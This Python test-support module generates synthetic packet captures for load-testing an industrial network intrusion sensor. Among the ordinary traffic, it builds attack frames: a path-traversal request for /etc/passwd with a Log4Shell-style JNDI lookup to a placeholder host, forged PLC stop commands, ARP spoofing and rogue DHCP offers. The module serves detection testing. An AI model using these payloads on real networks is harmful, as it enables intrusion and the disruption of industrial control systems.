"""Traffic that is meant to cost the sensor much for each packet. It is only ever written to files, and never sent.

Each kind gives the frames of its `n`th act. Hosts are numbers, from which their addresses and MACs are made.
"""

import itertools
from struct import pack

from tests.support.captures import START
from tests.support.industrial import modbus, modbus_read, s7_stop
from tests.support.more_industrial import dcp, fins, goose

SYN, RST, PSH, ACK = 2, 4, 8, 16
EVERYONE, OUTSIDE = b"\xff" * 6, 1 << 24  # hosts from OUTSIDE on have public addresses, behind the router
ROUTER, SERVER, FIRST = 1, 2, 1000
ENGINEER, PLC, SCANNER, SCANNED = 11, 12, 13, 14
KINDS = {}


def ip(host):
    return (0x0A010000 + host if host < OUTSIDE else 0x2D000000 + host * 251 % OUTSIDE).to_bytes(4)


def dotted(host):
    return ".".join(map(str, ip(host)))


def mac(host):
    return b"\0\x1b" + ip(host if host < OUTSIDE else ROUTER)


def ether(source, to, kind, body):
    return to + mac(source) + pack("!H", kind) + body


def ipv4(source, target, proto, body):
    """The target may be the four bytes of a group's address."""
    to, address = (b"\x01\0\x5e\0" + target[2:], target) if isinstance(target, bytes) else (mac(target), ip(target))
    header = pack("!HHIBBH", 0x4500, 20 + len(body), 0x4000, 64 if source < OUTSIDE else 53, proto, 0)
    return ether(source, to, 0x0800, header + ip(source) + address + body)


def udp(source, target, ports, body):
    return ipv4(source, target, 17, pack("!HHHH", *ports, 8 + len(body), 0) + body)


def tcp(source, target, ports, flags, numbers, body=b""):
    return ipv4(source, target, 6, pack("!HHIIBBHI", *ports, *numbers, 0x50, flags, 29200, 0) + body)


def connection(client, server, port, exchanges, client_port=40000):
    there, back, sent, received = (client_port, port), (port, client_port), 101, 901
    yield tcp(client, server, there, SYN, (100, 0))
    yield tcp(server, client, back, SYN | ACK, (900, sent))
    for request, answer in exchanges:
        yield tcp(client, server, there, PSH | ACK, (sent, received), request)
        yield tcp(server, client, back, PSH | ACK, (received, sent := sent + len(request)), answer)
        received += len(answer)


def probes(scanner, target, ports):
    for port in ports:
        yield tcp(scanner, target, (50000, port), SYN, (100, 0))
        yield tcp(target, scanner, (port, 50000), RST | ACK, (0, 101))


def dns_name(text):
    return b"".join(bytes([len(label)]) + label for label in text.encode().split(b".")) + b"\0"


def dns_record(name, kind, value):
    return name + pack("!HHIH", kind, 1, 120, len(value)) + value


def kind(act):
    KINDS[act.__name__.replace("_", "-")] = act
    return act


@kind
def small_scans(n):
    return probes(FIRST + n, 60000 + n, range(1, 41))


@kind
def restarts(n):
    return connection(FIRST + n % 250, 2000 + n % 250, 502, [modbus(b"\x08\0\x01\0\0")] * 4, 1024 + n // 250)


@kind
def forged_stops(n):
    yield udp(FIRST + n, 300 + n % 200, (9600, 9600), fins(0x0402, over_tcp=False)[0])


@kind
def wide_writes(n):
    """Each request covers twenty areas."""
    writes = [modbus(pack("!BHHB", 15, start, 1968, 1) + b"\0") for start in range(0, 16000, 2000)]
    return connection(FIRST + n % 4000, 300 + n % 199, 502, writes, 1024 + n % 60000)


@kind
def controller_walks(n):
    return connection(FIRST + n, 300 + n % 200, 502, [modbus_read(0, unit, exception=11) for unit in range(1, 21)])


@kind
def goose_rivals(n):
    for number, state in enumerate((5, 900, 6, 901)):
        yield ether(FIRST + 2 * n + number % 2, b"\x01\x0c\xcd\x01\0\x01", 0x88B8, goose(state, 0, name=b"Q%d$GO" % n))


@kind
def profinet_names(n):
    yield ether(FIRST + n, mac(300 + n % 200), 0x8892, dcp(4, (0x0202, b"\0\x01station-%d" % n)))


@kind
def exploits(n):
    request = b"GET /../../../etc/passwd?%d HTTP/1.1\r\nHost: a\r\nUser-Agent: ${jndi:ldap://x%d.example/a}\r\n\r\n"
    return connection(FIRST + n, 300 + n % 200, 80, [(request % (n, n), b"HTTP/1.1 404 No\r\nServer: s%d\r\n\r\n" % n)])


@kind
def listed_contacts(n):
    """The measurement lists all of 45/8."""
    yield udp(FIRST + n % 2000, OUTSIDE + n, (40000, 4444), b"hello")
    yield udp(OUTSIDE + n, FIRST + n % 2000, (4444, 40000), b"hello")


@kind
def ssdp_statements(n):
    notice = (
        b"NOTIFY * HTTP/1.1\r\nNT: urn:schemas-upnp-org:device:Thing%d:1\r\nNTS: ssdp:alive\r\nSERVER: Linux/%d\r\n\r\n"
    )
    yield udp(FIRST + n % 1500, b"\xef\xff\xff\xfa", (1900, 1900), notice % (n, n))


@kind
def cdp_statements(n):
    fields = (1, b"switch-%d" % n), (4, b"\0\0\0\x28"), (5, b"Cisco IOS %d" % n), (6, b"cisco WS-C%d" % n)
    body = b"\xaa\xaa\x03\0\0\x0c\x20\0\x02\xb4\0\0" + b"".join(pack("!HH", k, 4 + len(v)) + v for k, v in fields)
    yield ether(FIRST + n % 1500, b"\x01\0\x0c\xcc\xcc\xcc", len(body), body)


@kind
def mdns_statements(n):
    host, service = FIRST + n % 1500, dns_name("_ipp._tcp.local")
    names = [dns_name(f"p{n}-{number}._ipp._tcp.local") for number in range(4)]
    records = [dns_record(service, 12, name) + dns_record(name, 16, b"\x0cty=Jet %05d" % (n % 10**5)) for name in names]
    records += [dns_record(dns_name(f"h{n}-{number}.local"), 1, ip(host)) for number in range(4)]
    yield udp(host, b"\xe0\0\0\xfb", (5353, 5353), pack("!6H", 0, 0x8400, 0, 12, 0, 0) + b"".join(records))


@kind
def dhcp_clients(n):
    options = b"\x63\x82\x53\x63\x35\x01\x01\x0c\x08pc%06d\x3c\x08MSFT 5.0\x37\x03\x01\x03\x06\xff" % (n % 10**6)
    body = pack("!IIQQI", 0x01010600, n, 0, 0, 0) + mac(FIRST + n) + bytes(202) + options
    frame = udp(FIRST + n, b"\xff" * 4, (68, 67), body)
    yield EVERYONE + frame[6:26] + bytes(4) + frame[30:]


@kind
def dns_answers(n):
    client, ports = FIRST + n % 200, (1024 + n % 60000, 53)
    question = dns_name(f"www.site{n}.com") + b"\0\x01\0\x01"
    records = b"".join(dns_record(b"\xc0\x0c", 1, ip(OUTSIDE + 8 * n + number)) for number in range(8))
    yield udp(client, SERVER, ports, pack("!6H", n % 65536, 0x0100, 1, 0, 0, 0) + question)
    yield udp(SERVER, client, ports[::-1], pack("!6H", n % 65536, 0x8180, 1, 8, 0, 0) + question + records)


@kind
def arp_spoofers(n):
    """Two hundred hosts announce themselves, and others keep telling them that the router is elsewhere."""
    victim, spoofer = 300 + n % 200, FIRST + n // 8 % 3000
    yield announcement(victim)
    yield ether(
        ROUTER, mac(victim), 0x0806, b"\0\1\x08\0\6\4\0\2" + mac(ROUTER) + ip(ROUTER) + mac(victim) + ip(victim)
    )
    for told in range(victim, victim + 4):
        yield ether(
            spoofer, mac(told), 0x0806, b"\0\1\x08\0\6\4\0\2" + mac(spoofer) + ip(ROUTER) + mac(told) + ip(told)
        )


@kind
def new_devices(n):
    return connection(FIRST + n, SERVER, 8080, [(b"ping", b"pong")])


@kind
def new_links(n):
    client, server, ports = FIRST + n % 499, 2000 + n % 503, (40000, 1024 + n % 997)
    yield udp(client, server, ports, b"ping")
    yield udp(server, client, ports[::-1], b"pong")


@kind
def new_tunnels(n):
    for inner in connection(FIRST + n % 100, SERVER, 8080, [(b"ping", b"pong")]):
        yield udp(300 + n % 200, ROUTER, (40000, 4789), pack("!II", 0x08000000, (n + 1) << 8) + inner)


def with_mac(frame, old, new):
    return frame[:12].replace(old, new) + frame[12:]


def announcement(host):
    return ether(host, EVERYONE, 0x0806, b"\0\1\x08\0\6\4\0\1" + mac(host) + ip(host) + bytes(6) + ip(ROUTER))


def bootp(source, operation, client, options, given=bytes(4)):
    body = pack("!BBBBIQ", operation, 1, 6, 0, client, 0) + given + bytes(8) + mac(client) + bytes(202)
    frame = udp(source, b"\xff" * 4, (68, 67)[:: 3 - 2 * operation], body + b"\x63\x82\x53\x63" + options + b"\xff")
    return EVERYONE + frame[6:]


@kind
def merging_devices(n):
    """Each host is learned behind the router, and then shows its own MAC."""
    host, earlier = FIRST + n, FIRST + n - 1000
    for frame in connection(host, SERVER, 8080, [(b"ping", b"pong")]):
        yield with_mac(frame, mac(host), mac(ROUTER))
    if earlier >= FIRST:
        yield from [announcement(earlier)] * 2


@kind
def late_pcs(n):
    """Each host calls twenty others outside, and later turns out to be a PC, whose links are then folded."""
    for target in range(OUTSIDE + 20 * n, OUTSIDE + 20 * n + 20):
        yield udp(FIRST + n, target, (40000, 4444), b"hello")
        yield udp(target, FIRST + n, (4444, 40000), b"hello")
    yield bootp(FIRST + max(n - 400, 0), 1, FIRST + max(n - 400, 0), b"\x35\x01\x03\x0c\x07desktop")
    if n % 100 == 0:  # an incident brings the history's save forward
        yield from forged_stops(50_000 + n)


@kind
def false_dhcp_servers(n):
    for server in (SERVER, FIRST + n % 1000):
        options = b"\x35\x01\x02\x36\x04" + ip(server) + b"\x03\x04" + ip(server) + b"\x06\x04" + ip(server)
        yield bootp(server, 2, 50_000 + n, options, ip(300 + n % 200))


@kind
def scattered_scans(n):
    """Among two thousand devices, so that the rules proposed for the scanners must leave each of those out."""
    if n < 2000:
        yield from new_devices(2 * n)
    for target in range(20 * n, 20 * n + 20 * (n >= 2000)):
        yield tcp(300 + n % 60, FIRST + 1 + target * 14 % 4000, (50000, 22), SYN, (100, 0))


@kind
def stops_and_starts(n):
    """Each order is news to an incident that is told singly."""
    yield udp(FIRST + n % 64, 300 + n % 64, (9600, 9600), fins(0x0401 + n // 64 % 2, over_tcp=False)[0])


@kind
def listed_newcomers(n):
    """Two packets make a device, a link, two habits and an incident."""
    yield udp(FIRST + n, OUTSIDE + n, (40000, 1024 + n % 997), b"hello")
    yield udp(OUTSIDE + n, FIRST + n, (1024 + n % 997, 40000), b"hello")


@kind
def mixture(n):
    """All the others by turns, so that every table fills."""
    acts = [act for act in KINDS.values() if act is not mixture]
    return itertools.islice(acts[n % len(acts)](n // len(acts) + 2000), 24)


def noise(name, packets, per_second=100):
    """Stamped frames. At a low rate, budgets that go by the second save least."""
    frames = itertools.chain.from_iterable(map(KINDS[name], itertools.count()))
    return [(START + number / per_second, frame) for number, frame in enumerate(itertools.islice(frames, packets))]


def routine(minutes=12, hosts=1700):
    """What the first hosts did before, each once a minute, so that a baseline takes them for steady devices."""
    return [
        (START + 60 * (minute - minutes - 1 + number / hosts) + step / 1000, frame)
        for minute in range(minutes)
        for number, host in enumerate([*range(300, 500), *range(FIRST, FIRST + hosts - 200)])
        for step, frame in enumerate(connection(host, SERVER, 8080, [(b"ping", b"pong")], 40000 + minute))
    ]


def with_attacks(packets):
    """The packets, with a scan of 300 ports and a stop of a controller after four fifths of them."""
    began = packets[len(packets) * 4 // 5][0]
    attacks = *connection(ENGINEER, PLC, 102, [s7_stop()]), *probes(SCANNER, SCANNED, range(1, 301))
    return sorted([*packets, *((began + n / 200, frame) for n, frame in enumerate(attacks))], key=lambda each: each[0])


def untold(alerts):
    """Those of the two attacks that have no incident of their own."""
    told = {
        (alert["rimewatch"]["family"], alert["src_ip"])
        for alert in alerts
        if alert["event_type"] == "alert" and "folded" not in alert["rimewatch"]
    }
    return [
        family for family, host in (("ics_command", ENGINEER), ("scan", SCANNER)) if (family, dotted(host)) not in told
    ]
